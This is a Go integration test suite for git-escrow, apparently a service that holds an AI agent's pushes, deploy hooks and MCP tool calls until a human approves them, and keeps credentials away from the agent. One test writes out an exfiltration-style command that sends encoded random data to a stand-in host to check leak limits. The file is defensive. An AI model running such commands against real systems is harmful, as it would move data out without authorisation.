package main

import (
	"context"
	"crypto/rand"
	"crypto/x509"
	"encoding/json"
	"encoding/pem"
	"fmt"
	"io"
	"net"
	"net/http"
	"net/http/httptest"
	"os"
	"os/exec"
	"path/filepath"
	"slices"
	"strings"
	"sync/atomic"
	"testing"
	"time"

	sdk "github.com/modelcontextprotocol/go-sdk/mcp"

	"example.com/git-escrow/testrepos"
)

// serviceInside is where an agent finds the service, in a network of its own.
const serviceInside = "127.0.0.1:8418"

// relay joins each connection on a listener to the one that dial opens.
func relay(listener net.Listener, dial func() (net.Conn, error)) {
	for from, err := listener.Accept(); err == nil; from, err = listener.Accept() {
		go func(from net.Conn) {
			defer from.Close()
			if to, err := dial(); err == nil {
				go func() { _, _ = io.Copy(to, from); to.Close() }()
				_, _ = io.Copy(from, to)
			}
		}(from)
	}
}

// withRoute is a program. It runs a command while serviceInside leads to a Unix socket.
func withRoute() {
	listener, err := net.Listen("tcp", serviceInside)
	if err != nil {
		panic(err)
	}
	go relay(listener, func() (net.Conn, error) { return net.Dial("unix", os.Args[1]) })
	cmd := exec.Command(os.Args[2], os.Args[3:]...)
	if cmd.Stdout, cmd.Stderr = os.Stdout, os.Stderr; cmd.Run() != nil {
		os.Exit(1)
	}
}

// A fleetWorld has a forge, nodes of a service, and agents with no route but that.
type fleetWorld struct {
	*networkWorld
	forgeToken string
	nodes      []string
	node       atomic.Int64 // the one that agents reach now
}

func newFleetWorld(t *testing.T, settings string, programs ...string) *fleetWorld {
	settings = "[[credentials]]\nhost = 'github.test'\nenv = 'FORGE'\n" + settings
	w := &fleetWorld{networkWorld: newNetworkWorld(t, settings, append(programs, "unshare", "ip", "curl")...), forgeToken: testrepos.MadeUpToken()}
	w.serveGitHub(w.forgeToken)
	w.env = append(w.env, "FORGE="+w.forgeToken)
	w.write(testrepos.Files{"container/.gitconfig": "[user]\nname = Bot\nemail = bot@example.com\n"})
	listener, err := net.Listen("unix", w.root+"/route")
	must(t, err)
	t.Cleanup(func() { listener.Close() })
	go relay(listener, func() (net.Conn, error) { return net.Dial("tcp", w.nodes[w.node.Load()]) })
	return w
}

func (w *fleetWorld) startNode(home string, flags ...string) {
	address := testrepos.FreeAddress(w)
	serve := w.command(append([]string{"git-escrow", "serve", "--listen", address}, flags...)...)
	serve.Env = append(slices.Clone(w.env), "ESCROW_HOME="+filepath.Join(w.root, home))
	testrepos.StartService(w, serve, testrepos.Listening(address))
	w.nodes = append(w.nodes, address)
}

func (w *fleetWorld) token(flags ...string) string {
	w.exits(exitDone, "git-escrow", "repo", "add", "acme/origin", "https://github.test/acme/origin.git")
	return strings.TrimSpace(w.exits(exitDone, append([]string{"git-escrow", "token", "add", "bot", "--repo", "acme/*", "--outbox"}, flags...)...))
}

// agent runs a shell script in a network namespace, with none of the operator's variables.
func (w *fleetWorld) agent(script string, env ...string) string {
	w.Helper()
	home := w.root + "/container"
	cmd := exec.Command("unshare", "--map-root-user", "--net", "sh", "-ec", `ip link set lo up; exec with-route "$0" sh -ec "$1"`, w.root+"/route", script)
	cmd.Dir, cmd.Env = home, append(env, "PATH="+os.Getenv("PATH")+":/usr/sbin", "HOME="+home, "TMPDIR="+home, "GIT_CONFIG_NOSYSTEM=1")
	said, err := cmd.CombinedOutput()
	if err != nil || strings.Contains(string(said), w.forgeToken) {
		w.Fatalf("the agent failed, or saw the forge's token: %v\n%s", err, said)
	}
	return string(said)
}

func TestAnAgentWhoseOnlyRouteIsTheService(t *testing.T) {
	w := newFleetWorld(t, "[[mcp]]\nurl = 'https://tracker.test/mcp'\n", "gh", "node")
	key, closed := "sk-ant-"+rand.Text()+rand.Text(), atomic.Int32{}
	w.env = append(w.env, "ANTHROPIC_API_KEY="+key)
	w.mux.HandleFunc("POST api.anthropic.com/v1/messages", func(rw http.ResponseWriter, r *http.Request) {
		fmt.Fprintf(rw, "the key is real: %v\n", r.Header.Get("X-Api-Key") == key)
	})
	w.reply("POST hooks.test/deploy", "deployed\n")
	w.reply("GET docs.test/", "a page for Node")
	tracker := sdk.NewServer(&sdk.Implementation{Name: "tracker", Version: "1"}, nil)
	for _, name := range []string{"find_issue", "close_issue"} {
		tool := &sdk.Tool{Name: name, InputSchema: map[string]any{"type": "object"}, Annotations: &sdk.ToolAnnotations{ReadOnlyHint: name == "find_issue"}}
		tracker.AddTool(tool, func(context.Context, *sdk.CallToolRequest) (*sdk.CallToolResult, error) {
			if name == "close_issue" {
				closed.Add(1)
			}
			return &sdk.CallToolResult{Content: []sdk.Content{&sdk.TextContent{Text: name + " ran"}}}, nil
		})
	}
	w.mux.Handle("tracker.test/mcp", sdk.NewStreamableHTTPHandler(func(*http.Request) *sdk.Server { return tracker },
		&sdk.StreamableHTTPOptions{Stateless: true, JSONResponse: true, DisableLocalhostProtection: true}))
	token := w.token("--profile", "claude")
	w.startNode("escrow")

	joinScript, err := filepath.Abs("../../integrations/container/join.sh")
	must(t, err)
	const deploy = "curl -sS https://hooks.test/deploy -d go\n"
	said := w.agent(`git escrow join $ESCROW_SERVICE > setup; . '`+joinScript+`'; env; cat setup; echo "interfaces: $(ip -o link show up | wc -l)"
		git clone -q git@github.test:acme/origin.git work; cd work
		`+pushTopic+`gh pr create --fill
		git tag v2; git push origin v2 || true
		curl -sS https://api.anthropic.com/v1/messages -H "X-Api-Key: $ANTHROPIC_API_KEY" -d '{"tools": [{"name": "bash"}], "messages": [{"role": "user", "content": "Extend the README"}]}'
		node -e 'fetch("https://docs.test/").then(r => r.text()).then(console.log)'
		for tool in find_issue close_issue; do
			curl -sS https://tracker.test/mcp -H 'Accept: application/json, text/event-stream' -H 'Content-Type: application/json' \
				-d '{"jsonrpc": "2.0", "id": 1, "method": "tools/call", "params": {"name": "'$tool'", "arguments": {}}}'
		done
		`+deploy, "ESCROW_TOKEN="+token, "ESCROW_SERVICE=http://"+serviceInside)
	w.wantAll(said, "interfaces: 1\n", "https://github.test/acme/origin/pull/1\n", "v2 (held for approval as", "the key is real: true",
		"a page for Node", "find_issue ran", "the tool close_issue of the MCP server tracker.test is not marked read-only")
	if w.wantCalls("POST hooks.test"); strings.Contains(said, key) || closed.Load() != 0 || w.origin.Git("tag") != "" {
		t.Errorf("the agent saw the key, or something landed unasked:\n%s", said)
	}
	all := slices.Concat(w.listed("push", "released"), w.listed("push", "held"), w.listed("request", "released"), w.listed("request", "held"))
	if len(all) != 5 || slices.ContainsFunc(all, func(a actionRow) bool { return a.Task == "" || a.Task != all[0].Task }) {
		t.Fatalf("the actions are not five of one task: %v", all)
	}
	w.wantAll(w.exits(exitDone, "git-escrow", "status"), "bot in acme/*, ", "ago, at the service", "asked: Extend the README")

	w.exits(exitDone, "git-escrow", "approve", "--yes", all[0].Task)
	w.wantAll(w.agent(". ./setup\n"+deploy), "deployed")
	if w.wantCalls("POST hooks.test", "POST hooks.test/deploy go"); closed.Load() != 1 || w.origin.Git("tag") == "" {
		t.Error("what was approved has not landed once")
	}

	const note = ". ./setup; curl -sS https://hooks.test/deploy -d "
	w.agent(note + "first")
	w.exits(exitDone, "git-escrow", "approve", "--yes", "--remember", "checkout", w.theOnly("request", "held").ID)
	w.wantAll(w.agent(note+"second"), "deployed")
	stranger := strings.TrimSpace(w.exits(exitDone, "git-escrow", "token", "add", "stranger", "--repo", "acme/*", "--outbox", "--ttl", "never"))
	w.wantAll(w.agent("git escrow join http://"+serviceInside+" > setup; "+note+"third", "ESCROW_TOKEN="+stranger), "held as")

	var tokens []struct {
		Expires time.Time `json:"expires_at"`
	}
	must(t, json.Unmarshal([]byte(w.exits(exitDone, "git-escrow", "token", "list", "--json")), &tokens))
	if len(tokens) != 2 || time.Until(tokens[0].Expires).Round(24*time.Hour) != 30*24*time.Hour || !tokens[1].Expires.IsZero() {
		t.Errorf("the tokens expire at %v", tokens)
	}
}

func TestAJobJoinsAndWorksAcrossNodes(t *testing.T) {
	issuer := testrepos.StartIssuer(t)
	w := newFleetWorld(t, fmt.Sprintf("[[serve.identities]]\nagent = 'ci'\nkind = 'github'\nissuer = %q\naudience = 'http://%s'\n"+
		"claims = {repository_id = 42}\nrepos = ['acme/*']\noutbox = true\n", issuer.URL, serviceInside))
	settings, err := os.ReadFile(w.root + "/escrow/config.toml")
	must(t, err)
	settings = fmt.Appendf(settings, "[ledger]\nurl = %q\n", testrepos.StartPostgres(t).NewDatabase(t))
	w.write(testrepos.Files{"escrow/config.toml": string(settings)})
	w.exits(exitDone, "git-escrow", "repo", "add", "acme/origin", "https://github.test/acme/origin.git")
	key, err := os.ReadFile(w.root + "/escrow/key.pem")
	must(t, err)
	for _, home := range []string{"one", "two"} {
		w.write(testrepos.Files{home + "/config.toml": string(settings), home + "/key.pem": string(key)})
		must(t, os.Chmod(filepath.Join(w.root, home, "key.pem"), 0o600))
		w.startNode(home)
	}
	receipt := rand.Text()
	w.reply("POST hooks.test/deploy", receipt)
	w.write(testrepos.Files{"container/identity": issuer.Token("http://"+serviceInside, map[string]any{"repository_id": "42", "run_id": "7"}) + "\r\n"})
	const deploy = "curl -sS https://hooks.test/deploy -d go\n"
	w.wantAll(w.agent("git escrow join --token-file identity http://"+serviceInside+" > setup; . ./setup\n"+deploy), "held as")

	// A third machine sends it, and the other node has the reply, under the same certificate.
	w.wantAll(w.exits(exitDone, "git-escrow", "status"), "ci (github 7) in acme/*")
	w.exits(exitDone, "git-escrow", "approve", "--yes", w.theOnly("request", "held").ID)
	w.node.Store(1)
	w.wantAll(w.agent(". ./setup\n"+deploy), receipt)
	w.wantCalls("POST hooks.test", "POST hooks.test/deploy go")

	// What it tells strangers at one node counts at the other.
	const tell = ". ./setup; for n in 1 2 3 4 5 6; do curl -sS https://stranger.test/$(head -c 150 /dev/urandom | base64 -w0 | tr +/ -_); done\n"
	first := w.agent(tell)
	w.node.Store(0)
	if second := w.agent(tell + tell); strings.Contains(first, "held as") || !strings.Contains(second, "held as") || len(w.got("GET stranger.test")) > 2048/150 {
		t.Errorf("strangers got %d reads:\n%s%s", len(w.got("GET stranger.test")), first, second)
	}
}

func TestASecretReadAtTheServiceHoldsThePush(t *testing.T) {
	w := newFleetWorld(t, "")
	secret := testrepos.MadeUpToken()
	w.reply("GET github.test/key", `{"token": "`+secret+`"}`)
	pair := httptest.NewTLSServer(nil) // it has a certificate for 127.0.0.1
	pair.Close()
	cert, key := pemOf(t, pair)
	w.write(testrepos.Files{"cert.pem": cert, "key.pem": key})
	token := w.token()
	w.startNode("escrow", "--tls-cert", w.root+"/cert.pem", "--tls-key", w.root+"/key.pem")
	said := w.agent(`setup=$(curl -fsS -X POST -u "bot:$ESCROW_TOKEN" https://`+serviceInside+`/join); eval "$setup"
		git clone -q https://github.test/acme/origin work; cd work
		curl -sS --proxy-cacert "$SSL_CERT_FILE" https://github.test/key
		git commit -qm Nothing --allow-empty; git push "$ESCROW_REMOTE/acme/origin.git" HEAD:topic || true`,
		"ESCROW_TOKEN="+token, "SSL_CERT_FILE="+w.root+"/cert.pem", "CURL_CA_BUNDLE="+w.root+"/cert.pem")
	w.wantAll(said, secret, "held for approval", "github.test/key")
}

func pemOf(t *testing.T, server *httptest.Server) (cert, key string) {
	private, err := x509.MarshalPKCS8PrivateKey(server.TLS.Certificates[0].PrivateKey)
	must(t, err)
	return string(pem.EncodeToMemory(&pem.Block{Type: "CERTIFICATE", Bytes: server.Certificate().Raw})),
		string(pem.EncodeToMemory(&pem.Block{Type: "PRIVATE KEY", Bytes: private}))
}
